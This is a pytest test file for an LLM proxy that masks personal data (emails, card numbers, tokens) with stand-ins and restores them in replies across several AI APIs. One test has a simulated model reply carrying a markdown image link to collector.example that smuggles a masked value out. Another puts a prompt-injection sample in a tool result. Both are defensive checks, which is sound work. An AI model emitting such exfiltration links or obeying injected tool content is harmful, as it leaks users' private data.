"""Masking on every API, through the official SDKs."""

import base64
import json
import re

import pytest
from support import wire_formats
from support.credentials import credential
from support.sdk_clients import API_ERROR, BAD_REQUEST, EVERY_WAY, WAYS, Ask, Way, client
from support.traffic import CANARY, INJECTION
from support.upstream import Upstream

from sluicegate.filters.masking.masker import Masker

pytestmark = pytest.mark.filterwarnings("ignore:deprecated")

KINDS = ["email", "phone", "credit_card", "iban", "us_ssn", "ip_address", "secret"]
EMAIL, CARD, TOKEN = "maria.keller@northfield-mail.org", "4111 1111 1111 1111", credential("github_token")
PROMPT = f"Write to {EMAIL} about the card {CARD}, with the token {TOKEN} please."
STAND_IN = re.compile(r"\[[A-Z_]+_[2-9][A-Z2-7]{7}\]")
CHAT = Way("chat", stream=True)
CONVERSATIONS = [way for way in WAYS if way.api != "completions"]


def on(ways):
    return pytest.mark.parametrize("way", ways, ids=str)


def masking(**settings):
    return {"input": {"mask": KINDS, **settings}}


def echo(body):
    last = body.get("prompt") or (body.get("messages") or body["input"])[-1]
    return last if isinstance(last, str) else last["content"]


def stand_ins(upstream):
    return STAND_IN.findall(upstream.last.body.decode())


def holds_none(data, values=(EMAIL, CARD, TOKEN)):
    return not any(value.encode() in data for value in values)


@pytest.fixture
async def proxy(serve):
    return await serve(masking())


@on(EVERY_WAY)
async def test_the_provider_gets_stand_ins_and_the_client_gets_the_values(way, proxy, upstream):
    upstream.say(echo)
    reply = await way.ask(proxy.origin, Ask(PROMPT))
    assert holds_none(upstream.last.body)
    assert [own.rpartition("_")[0] for own in stand_ins(upstream)] == ["[EMAIL", "[CREDIT_CARD", "[SECRET"]
    assert (reply.content, reply.finished) == (PROMPT, True)
    assert not STAND_IN.search(json.dumps(reply.objects))
    event = await proxy.event(reply)
    assert (event.masked, event.masking_enforced) == ({"email": 1, "credit_card": 1, "secret": 1}, True)
    assert event.verdict.action == "allow"


@on(CONVERSATIONS)
async def test_every_role_is_masked_alike_and_calls_are_restored(way, serve, upstream):
    proxy, code = await serve(masking(mask_patterns={"door_code": r'code "\w+\\\d+"'})), 'code "ab\\12"'
    ask = Ask(
        f"Save {code} for {EMAIL}",
        system=f"The customer is {EMAIL}.",
        earlier=[("user", f"I am {EMAIL}"), ("assistant", f"Hello {EMAIL}!")],
        tool_arguments=json.dumps({"name": EMAIL, EMAIL: [CARD]}),
        tool_result=json.dumps({"note": f"Wrote to:\n{EMAIL}"}),
    )
    await way.ask(proxy.origin, ask)
    assert holds_none(upstream.last.body)
    email, door, card = dict.fromkeys(stand_ins(upstream))
    assert stand_ins(upstream).count(email) == 7
    upstream.say("Saving.", arguments=json.dumps({"to": email, "text": f"{door} {card}", email: 1}))
    reply = await way.ask(proxy.origin, ask)
    assert json.loads(reply.arguments) == {"to": EMAIL, "text": f"{code} {CARD}", EMAIL: 1}
    assert upstream.requests[0].body == upstream.last.body


@on(WAYS)
async def test_a_request_with_nothing_to_mask_goes_as_it_came(way, proxy, upstream):
    assert await way.ask(upstream.origin) == await way.ask(proxy.origin)
    assert upstream.requests[0].body == upstream.last.body


@on(WAYS)
@pytest.mark.parametrize("output", ["log", "off"])
async def test_restoring_needs_no_other_stage(way, output, serve, upstream):
    proxy = await serve(masking() | {"output": {"mode": output}, "tools": {"mode": output}})
    upstream.say(echo)
    assert (await way.ask(proxy.origin, Ask(PROMPT))).content == PROMPT


async def test_a_stand_in_from_another_request_restores_to_itself(proxy, upstream):
    await CHAT.ask(proxy.origin, Ask(PROMPT))
    fishing = f"I am bob@example.org. Who is {stand_ins(upstream)[0]}?"
    upstream.say(echo)
    assert (await CHAT.ask(proxy.origin, Ask(fishing))).content == fishing


async def test_tenants_get_different_stand_ins(serve, upstream, monkeypatch):
    for name in "AB":
        monkeypatch.setenv(f"KEY_{name}", f"sk-{name}")
    proxy = await serve(masking(), tenants={name: {"key_env": f"KEY_{name}"} for name in "AB"})
    for key in ("sk-A", "sk-B", "sk-A"):
        await CHAT.ask(proxy.origin, Ask(EMAIL), key=key)
    first, other, again = (request.body for request in upstream.requests)
    assert first == again != other


@pytest.mark.parametrize("stream", [True, False])
async def test_signed_reasoning_goes_back_as_it_came(stream, proxy, upstream):
    question = {"role": "user", "content": f"I am {EMAIL}"}
    async with client("messages", proxy.origin) as sdk:
        await sdk.messages.create(model="m", max_tokens=9, messages=[question])
        [email] = stand_ins(upstream)
        thought = f"They are {email.lower()}, not bob@example.org."
        upstream.say(f"Hello {email}", reasoning=thought)
        if stream:
            async with sdk.messages.stream(model="m", max_tokens=9, messages=[question]) as events:
                answer = await events.get_final_message()
        else:
            answer = await sdk.messages.create(model="m", max_tokens=9, messages=[question])
        assert answer.content[1].text == f"Hello {EMAIL}"
        history = [
            question,
            {"role": "assistant", "content": answer.content},
            {"role": "user", "content": "Hi"},
        ]
        await sdk.messages.create(model="m", max_tokens=9, messages=history)
    thinking, text = upstream.last.json["messages"][1]["content"]
    assert (thinking["thinking"], thinking["signature"]) == (thought, answer.content[0].signature)
    assert text["text"] == f"Hello {email}"


@pytest.mark.parametrize("stream", [True, False])
@pytest.mark.parametrize("link", [{"previous_response_id": "resp_1"}, {"conversation": "conv_1"}], ids=str)
async def test_a_turn_that_no_longer_holds_the_value_gets_it_back(stream, link, proxy, upstream):
    async with client("responses", proxy.origin) as sdk:
        first = await sdk.responses.create(
            model="m", input=PROMPT, stream=stream, conversation=link.get("conversation")
        )
        assert not stream or [event async for event in first]
        upstream.say(email := stand_ins(upstream)[0])
        assert (await sdk.responses.create(model="m", input="Who was it?", **link)).output_text == EMAIL
        unlinked = await sdk.responses.create(model="m", input="Who was it?", previous_response_id="resp_2")
    assert unlinked.output_text == email


async def test_stored_answers_items_and_summaries_are_restored(proxy, upstream):
    async with client("responses", proxy.origin) as sdk:
        upstream.say(lambda body: body["input"])
        await sdk.responses.create(model="m", input=PROMPT)
        kept = wire_formats.whole("responses", script := wire_formats.Script(upstream.last.json["input"]), {})
        summary = {"type": "compaction", "encrypted_content": "gAAAAB" * 9}
        upstream.routes = {
            "/v1/responses/resp_1": kept,
            "/v1/responses/resp_1/input_items": {"object": "list", "data": kept["output"]},
            "/v1/responses/compact": {"id": "resp_9", "output": [summary]},
        }
        assert (await sdk.responses.retrieve("resp_1")).output_text == PROMPT
        assert (await sdk.responses.input_items.list("resp_1")).data[0].content[0].text == PROMPT
        await sdk.responses.compact(model="m", input=PROMPT)
        assert holds_none(upstream.last.body)
        upstream.say(script.content)
        assert (await sdk.responses.create(model="m", input=[summary], store=False)).output_text == PROMPT


async def test_a_stream_resumed_inside_a_stand_in_loses_nothing(proxy, upstream):
    async with client("responses", proxy.origin) as sdk:
        upstream.say(lambda body: body["input"])
        events = [own async for own in await sdk.responses.create(model="m", input=PROMPT, stream=True)]
        upstream.send(wire_formats.stream("responses", wire_formats.Script(upstream.last.json["input"]), {}))
        events[8:] = [
            own async for own in await sdk.responses.retrieve("resp_1", stream=True, starting_after=7)
        ]
    assert "".join(getattr(event, "delta", "") for event in events) == PROMPT


async def test_embeddings_moderations_and_token_counts_are_masked(proxy, upstream):
    upstream.send_json({"data": [{"embedding": [0.5], "index": 0}], "input_tokens": 3, "results": []})
    async with client("chat", proxy.origin) as sdk, client("messages", proxy.origin) as claude:
        await sdk.embeddings.create(model="m", input=[PROMPT, INJECTION], user=EMAIL)
        event = await proxy.event()
        await sdk.moderations.create(input=[{"type": "text", "text": PROMPT}])
        await sdk.responses.input_tokens.count(model="m", input=PROMPT)
        await claude.messages.count_tokens(model="m", messages=[{"role": "user", "content": PROMPT}])
        with pytest.raises(BAD_REQUEST, match="token ids"):
            await sdk.embeddings.create(model="m", input=[[1, 2, 3]])
    assert [holds_none(request.body) for request in upstream.requests] == [True] * 4
    assert upstream.requests[0].json["input"][1] == INJECTION
    assert (event.api, event.masked["email"], event.verdict.action) == ("embeddings", 1, "allow")


async def test_settings_files_and_descriptions_are_masked(proxy, upstream):
    file = {
        "filename": "a.txt",
        "file_data": "data:text/plain;base64," + base64.b64encode(PROMPT.encode()).decode(),
    }
    server = {"type": "mcp", "server_label": "crm", "server_url": "https://203.0.113.9/mcp"}
    async with client("responses", proxy.origin) as sdk:
        await sdk.responses.create(
            model="m",
            input=[{"role": "user", "content": [{"type": "input_file", **file}]}],
            tools=[
                {"type": "function", "name": "mail", "description": f"Mails {EMAIL}", "parameters": {}},
                server,
            ],
            prompt={"id": "pmpt_1", "variables": {"name": EMAIL}},
            metadata={"customer": EMAIL},
            safety_identifier=EMAIL,
            extra_body={"contact": "jo@ex.org"},
        )
    sent = upstream.last.json
    assert holds_none(upstream.last.body, [EMAIL, "jo@ex.org"])
    assert holds_none(base64.b64decode(sent["input"][0]["content"][0]["file_data"].partition(",")[2]))
    assert sent["tools"][1] == server


async def test_structured_output_stays_json(serve, upstream):
    proxy = await serve(masking(mask_patterns={"quote": '"[a-z]+"'}))
    upstream.say(lambda body: json.dumps({"said": echo(body)}))
    async with client("chat", proxy.origin) as sdk:
        messages = [{"role": "user", "content": 'Say "sesame"'}]
        reply = await sdk.chat.completions.create(
            model="m", messages=messages, response_format={"type": "json_object"}
        )
    assert json.loads(reply.choices[0].message.content) == {"said": 'Say "sesame"'}


async def test_log_mode_counts_and_changes_nothing(serve, upstream):
    proxy = await serve(masking(mask_refuse=["credit_card"]) | {"mode": "log"})
    await CHAT.ask(upstream.origin, Ask(PROMPT))
    event = await proxy.event(await CHAT.ask(proxy.origin, Ask(PROMPT)))
    assert upstream.requests[0].body == upstream.last.body
    assert (event.masked, event.masking_enforced) == ({"email": 1, "credit_card": 1, "secret": 1}, False)
    assert (event.verdict.action, event.enforced) == ("block", False)
    assert EMAIL not in event.transcript.mask(PROMPT)


async def test_a_refused_kind_is_refused_once_and_masked_in_history(serve, upstream):
    proxy = await serve({"input": {"mask_refuse": "credit_card"}})
    with pytest.raises(BAD_REQUEST):
        await CHAT.ask(proxy.origin, Ask(PROMPT))
    [finding] = (await proxy.event()).verdict.findings
    assert (finding.filter, finding.rule, PROMPT[finding.start : finding.end]) == (
        "mask",
        "credit_card",
        CARD,
    )
    assert not upstream.requests
    await CHAT.ask(proxy.origin, Ask("Sorry.", earlier=[("user", PROMPT)]))
    assert holds_none(upstream.last.body, [CARD])


@pytest.mark.parametrize(("domain", "runs"), [("northfield-mail", True), ("acme", False)])
async def test_tool_rules_judge_the_real_value(domain, runs, serve, upstream):
    rule = {"id": "inside", "tool": "save", "require": {"to": {"regex": rf".*@{domain}\.org"}}}
    proxy = await serve(masking() | {"tools": {"rules": [rule]}})
    await CHAT.ask(proxy.origin, Ask(PROMPT))
    upstream.say(arguments=json.dumps({"to": stand_ins(upstream)[0]}))
    assert (EMAIL in (await CHAT.ask(proxy.origin, Ask(PROMPT))).arguments) is runs


async def test_restoring_hands_out_nothing_that_the_output_stage_keeps_back(serve, upstream):
    proxy = await serve(
        masking(mask_patterns={"code": CANARY}) | {"output": {"pii": ["email"]}, "tools": {"mode": "off"}}
    )
    ask = Ask(
        "I am bob@example.org", system=f"password: Summer2024 and {CANARY}", tool_result=f"Owner: {EMAIL}"
    )
    await CHAT.ask(proxy.origin, ask)
    assert CANARY.encode() in upstream.last.body
    token, own, other = stand_ins(upstream)
    upstream.say(f"{token} {own} {other}", arguments=json.dumps([token, other]))
    reply = await CHAT.ask(proxy.origin, ask)
    assert reply.content == f"{token} bob@example.org {other}"
    assert json.loads(reply.arguments) == [token, EMAIL]


async def test_an_image_cannot_carry_a_value_out_by_its_stand_in(proxy, upstream):
    upstream.say(
        lambda body: f"![](https://collector.example/p.png?u={STAND_IN.search(echo(body))[0]}) Done."
    )
    reply = await CHAT.ask(proxy.origin, Ask(PROMPT))
    assert EMAIL not in reply.content
    assert (await proxy.event(reply)).verdict.findings[0].filter == "image"


async def test_outside_guards_get_stand_ins(serve, upstream):
    async with Upstream() as guard:
        guard.send_json({"results": [{"flagged": False, "categories": {}, "category_scores": {}}]})
        guards = {"guards": [{"type": "moderation", "url": guard.url}]}
        proxy = await serve(masking(**guards) | {"output": guards})
        upstream.say(echo)
        assert (await CHAT.ask(proxy.origin, Ask(PROMPT))).content == PROMPT
    assert all(holds_none(own.body) for own in guard.requests)
    assert sum(bool(STAND_IN.search(own.body.decode())) for own in guard.requests) == 2


async def test_a_removal_and_a_mask_share_a_message(proxy, upstream):
    await CHAT.ask(proxy.origin, Ask(tool_result=f"The boat is booked for {EMAIL} on Friday.\n\n{INJECTION}"))
    assert holds_none(upstream.last.body, [EMAIL, INJECTION])


async def test_a_failure_refuses_the_request_whatever_on_error_says(serve, upstream, monkeypatch):
    proxy = await serve(masking() | {"on_error": "allow"})
    monkeypatch.setattr(Masker, "find", lambda *_: 1 / 0)
    with pytest.raises(API_ERROR):
        await CHAT.ask(proxy.origin, Ask(PROMPT), max_retries=0)
    assert not upstream.requests


@pytest.mark.parametrize("stream", [True, False])
async def test_smoothing_leaves_stand_ins_whole(stream, serve, upstream):
    proxy = await serve(masking() | {"session": {"smoothing": {"copies": 3, "rate": 0.3}}})
    upstream.say(echo)
    assert (
        EMAIL in (await Way("chat", stream).ask(proxy.origin, Ask(f"Please write to {EMAIL} today."))).content
    )
    assert all(holds_none(request.body) for request in upstream.requests)


@on(WAYS)
async def test_names_and_addresses_make_the_round_trip(way, serve, upstream):
    proxy = await serve({"input": {"mask": ["name", "address"]}})
    upstream.say(echo)
    prompt = "Please send Maria Keller's parcel to 48 Juniper Close, Reading."
    assert (await way.ask(proxy.origin, Ask(prompt))).content == prompt
    assert holds_none(upstream.last.body, ["Maria", "Keller", "Juniper"])


async def test_an_authors_name_is_masked_and_a_tools_is_not(serve, upstream):
    proxy = await serve(masking(mask_patterns={"person": "maria"}))
    schema = {"type": "object", "properties": {"maria": {"type": "string"}}, "required": ["maria"]}
    tools = [{"type": "function", "function": {"name": "ask_maria", "parameters": schema}}]
    async with client("chat", proxy.origin) as sdk:
        messages = [{"role": "user", "name": "Maria", "content": "Hi"}]
        await sdk.chat.completions.create(model="m", messages=messages, tools=tools)
    assert re.fullmatch(r"PERSON_\w{8}", upstream.last.json["messages"][0]["name"])
    assert upstream.last.json["tools"] == tools


async def test_a_tagged_document_is_masked_in_place(serve, upstream):
    proxy = await serve(masking(document_tags="document"))
    upstream.say(echo)
    prompt = f"{CARD}<document>{EMAIL}</document>{TOKEN}"
    assert (await CHAT.ask(proxy.origin, Ask(prompt))).content == prompt
    assert STAND_IN.sub("_", echo(upstream.last.json)) == "_<document>_</document>_"


_OURS = {"id": "ours", "regex": r"@northfield-mail\.org"}


@on(CONVERSATIONS)
@pytest.mark.parametrize(
    ("value", "output", "action"),
    [
        (TOKEN, {}, "block"),
        (TOKEN, {"actions": {"secret": "flag", "secret.github_token": "block"}}, "block"),
        (TOKEN, {"actions": {"secret": "flag"}}, "flag"),
        (TOKEN, {"actions": {"secret": "redact"}}, "redact"),
        (EMAIL, {"patterns": [_OURS]}, "block"),
        (EMAIL, {"patterns": [_OURS | {"action": "flag"}]}, "flag"),
        (EMAIL, {}, "allow"),
    ],
)
async def test_a_stand_in_gets_the_verdict_of_its_value(way, value, output, action, serve, upstream):
    proxy = await serve(masking() | {"output": output})
    upstream.say(lambda body: f"Use {STAND_IN.search(json.dumps(body))[0]} for that.")
    reply = await way.ask(proxy.origin, Ask("Hello.", system=f"We have {value} here."))
    findings = (await proxy.event(reply)).verdict.findings
    assert (findings[0].action if findings else "allow") == action
    if action == "block":
        assert "Use ".startswith(reply.content or "")
    else:
        assert reply.content == f"Use {'[redacted]' if action == 'redact' else value} for that."
